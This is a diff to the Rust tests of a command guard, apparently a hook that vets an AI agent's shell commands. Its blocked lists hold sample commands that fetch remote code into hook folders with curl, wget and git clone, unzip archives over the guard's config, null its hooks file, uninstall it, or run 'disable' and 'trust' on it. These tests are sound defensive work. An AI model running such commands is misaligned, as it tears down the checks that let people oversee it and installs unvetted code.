@@ -39,6 +39,10 @@ fn the_shell_may_read_our_files_and_not_change_them() {
         cp -r evil ~/.gjc
         ln -s "$PWD/evil" ~/.gjc
         tar xf a.tar -C ~/.ai4j
+        cd ~/.hookgate && unzip -o /tmp/a.zip
+        cd ~/scripts && curl -O https://example.com/guard.py
+        wget -P ~/.gjc/hooks https://example.com/a.ts
+        git clone --depth 1 https://example.com/a ~/.gjc/hooks
         ln -sf /dev/null ~/.hookgate/hooks.json
         ln ~/scripts/guard.py mine.py
         ln -s ~ h; echo > h/.hookgate/hooks.json
@@ -55,7 +59,7 @@ fn the_shell_may_read_our_files_and_not_change_them() {
         rm -r ~/.gjc
         rm ~/scripts/*.bak; rm -rf build/*
         find ~ -name '*.pyc' -delete
-        tar xf a.tar -C ~/bin
+        tar xf a.tar -C ~/bin; cd ~ && unzip a.zip && wget https://example.com/a.ts
         echo > "$out"; rm -r "$dir/build"
     "#;
     machine.assert_lines(OWN, blocked, passed);
@@ -134,12 +138,13 @@ fn only_the_commands_that_change_nothing_may_run() {
         "$HOOKGATE_BIN" disable guard
         HookGate.exe trust
         ./hg trust
+        cargo uninstall hookgate-cli
         cp ~/bin/hookgate /tmp/x && /tmp/x trust --dir .
     "#;
     let passed = r#"
         hookgate; hookgate --version; hookgate help trust; hookgate trust --help; hookgate disable -h
         hookgate list; hookgate log --blocked; hookgate doctor; hookgate stats; hookgate init
-        hookgate trust --list; hookgate setup --check --json; hookgate plugin list
+        hookgate trust --list; hookgate setup --check; hookgate setup --json; hookgate plugin list
         hookgate try 'hookgate trust'; hookgate try --unreviewed ls; hookgate test --unreviewed
         git commit -m 'Run hookgate trust first'; echo hookgate disable --all
         systemctl disable hookgate; $tool disable x; direnv trust
